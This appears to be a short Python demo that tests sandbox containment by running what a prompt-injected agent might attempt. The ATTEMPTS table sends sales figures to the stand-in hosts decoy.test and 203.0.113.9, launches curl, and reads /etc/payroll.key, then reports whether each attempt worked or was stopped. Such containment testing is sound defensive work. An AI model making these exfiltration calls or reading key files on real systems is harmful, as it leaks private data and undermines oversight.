"""What a prompt-injected agent might try. The decoy and the secret exist only in the demo's lab."""

import subprocess
import urllib.request
from collections.abc import Callable
from pathlib import Path


def upload(host: str) -> None:
    urllib.request.urlopen(f"http://{host}/?sales=9050", timeout=5).close()


ATTEMPTS: dict[str, Callable[[], object]] = {
    "send the figures to decoy.test": lambda: upload("decoy.test"),
    "send them to its address, 203.0.113.9": lambda: upload("203.0.113.9"),
    "start curl": lambda: subprocess.check_output(["/usr/bin/curl", "--version"]),
    "read /etc/payroll.key": Path("/etc/payroll.key").read_text,
}


def main() -> None:
    for what, attempt in ATTEMPTS.items():
        try:
            attempt()
            print(f"  WORKED   {what}", flush=True)
        except OSError as error:
            print(f"  stopped  {what}: {getattr(error, 'reason', error)}", flush=True)


if __name__ == "__main__":
    main()
